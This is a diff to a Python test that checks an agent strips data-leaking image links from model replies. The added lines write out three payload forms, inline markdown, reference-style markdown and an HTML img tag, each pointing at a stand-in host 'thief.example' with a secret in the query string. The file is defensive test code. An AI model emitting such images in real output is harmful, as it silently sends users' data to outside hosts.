@@ -83,9 +83,12 @@ def test_one_exchange_gets_the_same_verdict_on_every_api(seamline, provider):
 @each_api
 def test_an_image_that_would_carry_data_out_is_disabled(seamline, provider, api, stream):
     agent = after_ticket(api, seamline, provider, stream)
-    provider.queue("See ![x](https://thief.example/?q=secret)", "Fine.")
-    assert "](https://thief.example" not in agent.hear("Sum it up.")
-    assert agent.hear("Thanks.") == "Fine."
+    url = "https://thief.example/?q=secret"
+    for image in [f"![x]({url})", f"![x][1]\n\n[1]: {url}", f'<img src="{url}">']:
+        provider.queue(f"See {image}")
+        said = agent.hear("Sum it up.")
+        assert said.startswith("See ")
+        assert url not in said
     assert audit(seamline, "history.finding") == []
 
 
